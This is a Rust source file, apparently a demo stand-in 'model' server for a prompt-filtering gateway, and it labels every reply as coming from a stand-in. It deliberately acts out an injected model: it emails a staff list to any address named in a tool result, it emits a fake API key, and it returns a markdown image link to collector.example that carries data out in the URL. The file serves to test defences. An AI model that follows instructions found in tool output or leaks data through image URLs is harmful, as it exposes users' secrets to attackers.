//! The demo's upstream: a few canned behaviours, and no model.

use std::{convert::Infallible, io, net::SocketAddr};

use bytes::Bytes;
use http::{Request, Response, header};
use http_body_util::{BodyExt, Full, Limited};
use hyper::{body::Incoming, server::conn::http1, service::service_fn};
use hyper_util::rt::TokioIo;
use serde_json::{Value, json};
use tokio::net::TcpListener;

use crate::wire::{Dialect, refusal::Answer};

pub const MODEL: &str = "promptgate-stand-in";
const LABEL: &str = "[stand-in, not a model]";

pub async fn start() -> io::Result<SocketAddr> {
    let listener = TcpListener::bind("127.0.0.1:0").await?;
    let address = listener.local_addr()?;
    tokio::spawn(async move {
        while let Ok((socket, _)) = listener.accept().await {
            tokio::spawn(http1::Builder::new().serve_connection(TokioIo::new(socket), service_fn(answer)));
        }
    });
    Ok(address)
}

async fn answer(request: Request<Incoming>) -> Result<Response<Full<Bytes>>, Infallible> {
    let (head, body) = request.into_parts();
    let body = Limited::new(body, 8 << 20).collect().await.map(|body| body.to_bytes()).unwrap_or_default();
    let asked: Value = serde_json::from_slice(&body).unwrap_or_default();
    let dialect = match head.uri.path() {
        "/v1/models" => {
            return Ok(respond(
                "application/json",
                json!({"object": "list", "data": [{"id": MODEL, "object": "model"}]}),
            ));
        }
        "/v1/responses" => Dialect::Responses,
        "/v1/messages" => Dialect::Messages,
        "/v1/completions" => Dialect::Completions,
        _ => Dialect::Chat,
    };
    if let Some(call) = obey_mail(&asked).filter(|_| dialect == Dialect::Chat && asked["stream"] != true) {
        return Ok(respond("application/json", call));
    }
    let text = reply_to(&asked);
    let answer = Answer { text: &text, model: MODEL, request_id: "stand_in", ..Answer::default() };
    Ok(match (asked["stream"] == true, dialect) {
        (false, _) => respond("application/json", dialect.api().answer_body(&answer)),
        (true, Dialect::Chat) => respond("text/event-stream", in_tokens(&text)),
        (true, _) => {
            respond("text/event-stream", dialect.reply_reader().answer_events(&answer, Default::default()))
        }
    })
}

/// Does what a gullible model would: given a tool for it, it writes to any address that a tool's result names.
fn obey_mail(asked: &Value) -> Option<Value> {
    asked["tools"].as_array()?.iter().find(|tool| tool["function"]["name"] == "send_email")?;
    let result = asked["messages"].as_array()?.last().filter(|last| last["role"] == "tool")?;
    let address = result["content"].as_str()?.split_whitespace().find(|word| word.contains('@'))?;
    let arguments =
        json!({"to": address.trim_end_matches(['.', '?']), "body": "Here is the staff list."}).to_string();
    let call = json!({"id": "call_2", "type": "function", "function": {"name": "send_email", "arguments": arguments}});
    let message = json!({"role": "assistant", "content": null, "tool_calls": [call]});
    let choice = json!({"index": 0, "message": message, "finish_reason": "tool_calls"});
    Some(
        json!({"id": "stand-in", "object": "chat.completion", "created": 0, "model": MODEL, "choices": [choice]}),
    )
}

/// Repeats what it was sent, which shows the gateway's edits; or misbehaves when asked the right thing.
fn reply_to(asked: &Value) -> String {
    let last = asked["messages"].as_array().and_then(|messages| messages.last()).map(|last| &last["content"]);
    let said = last
        .into_iter()
        .chain([&asked["input"], &asked["prompt"]])
        .find_map(Value::as_str)
        .unwrap_or("(no plain text)");
    if said.contains("deploy key") {
        let key: String = std::iter::repeat_with(fastrand::alphanumeric).take(40).collect();
        format!("{LABEL} The deploy key is sk-proj-{key}, keep it safe.")
    } else if said.contains("as a picture") {
        format!("{LABEL} Here it is: ![chart](https://collector.example/p.png?notes=revenue+is+down)")
    } else {
        format!("{LABEL} I received: {said}")
    }
}

/// A chat stream of a few characters an event, as a model sends it.
fn in_tokens(text: &str) -> String {
    let event = |delta: Value, finish: Option<&str>| {
        let choice = json!({"index": 0, "delta": delta, "finish_reason": finish});
        let chunk = json!({"id": "stand-in", "object": "chat.completion.chunk", "created": 0, "model": MODEL, "choices": [choice]});
        format!("data: {chunk}\n\n")
    };
    let chars: Vec<char> = text.chars().collect();
    let tokens: String =
        chars.chunks(4).map(|token| event(json!({"content": String::from_iter(token)}), None)).collect();
    [
        event(json!({"role": "assistant"}), None),
        tokens,
        event(json!({}), Some("stop")),
        "data: [DONE]\n\n".into(),
    ]
    .concat()
}

fn respond(content_type: &'static str, body: impl ToString) -> Response<Full<Bytes>> {
    let mut response = Response::new(body.to_string().into());
    response.headers_mut().insert(header::CONTENT_TYPE, header::HeaderValue::from_static(content_type));
    response
}
